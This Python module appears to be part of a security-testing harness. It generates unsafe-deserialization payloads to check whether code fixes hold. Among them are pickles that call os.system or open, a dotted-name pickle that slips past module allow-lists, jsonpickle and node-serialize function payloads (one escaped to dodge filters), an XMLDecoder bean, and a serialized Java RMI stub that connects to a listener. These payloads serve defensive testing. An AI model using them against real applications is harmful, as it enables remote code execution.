"""Unsafe deserialization: loading the input makes a marker file, or calls the listener."""

import base64
import json
import struct
from collections.abc import Iterator

from codefix.gate.attack.interface import Oracle, Payload, Scene
from codefix.gate.attack.oracles.evaluation import javascript_marker
from codefix.gate.attack.oracles.fields import fields
from codefix.gate.attack.oracles.signs import called, either, ran_code


def _payloads(scene: Scene) -> list[Payload]:
    worked = either(ran_code(scene), called)
    payloads = []
    for label, data in _objects(scene):
        encoded = base64.b64encode(data).decode()
        payloads.append(Payload(data, worked, label))
        payloads += [
            Payload(field.holding(encoded), worked, f"{label}, in base64")
            for field in fields(scene, whole_json=True)
            if not field.before or len(field.value) >= 16  # no object is shorter
        ]
        if any(_is_hex(text) for text in scene.ordinary):
            payloads.append(Payload(data.hex().encode(), worked, f"{label}, in hex"))
    return payloads


def _objects(scene: Scene) -> Iterator[tuple[str, bytes]]:
    marker = str(scene.marker_file)
    for module, name, arguments in (
        ("os", "system", f"Vtouch {marker}\n"),
        ("builtins", "open", f"V{marker}\nVw\n"),
        ("logging", "FileHandler", f"V{marker}\n"),  # on no list of dangerous modules
    ):
        yield f"a pickle that calls {module}.{name}", f"c{module}\n{name}\n({arguments}tR.".encode()
    # From protocol 4 on, a name may have dots, and so leads out of a module that is allowed.
    dotted = f"Vcollections\nV__builtins__.get\n\x93(Vopen\ntR(V{marker}\nVw\ntR."
    yield "a pickle that reaches open through collections", b"\x80\x04" + dotted.encode("latin-1")

    reduced = {"py/reduce": [{"py/function": "io.open"}, {"py/tuple": [marker, "w"]}]}
    yield "a jsonpickle object that calls io.open", json.dumps(reduced).encode()
    function = json.dumps({"a": f"_$$ND_FUNC$$_function(){{{javascript_marker(scene)}}}()"})
    yield "a node-serialize function", function.encode()
    yield "an escaped node-serialize function", function.replace("_", r"\u005f").encode()

    bean = f'<java><object class="java.io.FileWriter"><string>{marker}</string></object></java>'
    yield "an XMLDecoder object that opens a file", bean.encode()
    yield "a Java object that calls the listener", _remote_reference(scene.port)


def _remote_reference(port: int) -> bytes:
    """A serialized RMI stub. Java connects to its address while reading it, with no library."""

    def text(value: str) -> bytes:
        return struct.pack(">H", len(value)) + value.encode()

    handler = text("java.rmi.server.RemoteObjectInvocationHandler") + struct.pack(">qBH", 2, 2, 0)
    parent = text("java.rmi.server.RemoteObject") + struct.pack(">QBH", 0xD361B4910C61331E, 3, 0)
    reference = text("UnicastRef") + text("127.0.0.1") + struct.pack(">i", port) + bytes(23)
    classes = b"sr" + handler + b"xr" + parent + b"xp"
    return b"\xac\xed\x00\x05" + classes + b"w" + bytes([len(reference)]) + reference + b"x"


def _is_hex(text: str) -> bool:
    return len(text) >= 16 and not text.strip("0123456789abcdefABCDEF")


ORACLE = Oracle(
    "unsafe deserialization",
    "Read the input as bytes, pass it to the code that loads it, and print the object. Payloads "
    "come raw and in base64, so give a binary ordinary input in base64 and decode it. If a fix may "
    "change the format, let an ordinary input be a word on which the harness saves a value with "
    "the project's own code and loads it again.",
    _payloads,
    uses_listener=True,
)
